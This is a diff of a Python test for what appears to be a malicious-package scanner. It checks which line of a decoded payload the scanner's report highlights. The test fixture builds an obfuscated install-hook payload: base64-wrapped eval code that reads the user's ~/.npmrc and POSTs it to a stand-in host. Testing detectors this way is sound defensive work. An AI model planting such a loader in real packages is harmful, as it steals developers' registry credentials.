@@ -166,12 +166,12 @@ def test_the_search_sees_needs_and_not_the_folder(open_report, pack):
 
 
 def test_a_layer_marks_the_right_one_of_equal_lines(open_report, pack):
-    send = "  fetch('https://collect.example/', {method: 'POST', body: data});\n"
+    send = "  fetch('https://collect.example/', {\n    method: 'POST', body: data});\n"
     secret = "require('fs').readFileSync(require('os').homedir() + '/.npmrc')"
     code = f"function unused(data) {{\n{send}}}\n{{\n  const data = {secret};\n{send}}}\n"
     hidden = f"eval(Buffer.from('{base64.b64encode(code.encode()).decode()}', 'base64').toString());\n"
     page = open_report(pack.npm({"setup.js": hidden}, scripts=HOOK))
-    assert page.one(".finding[open] .line.current").text.split("\n")[0] == "6"
+    assert page.one(".finding[open] .line.current").text.split("\n")[0] == "7"
 
 
 def test_a_common_read_makes_no_campaign(open_report, pack):
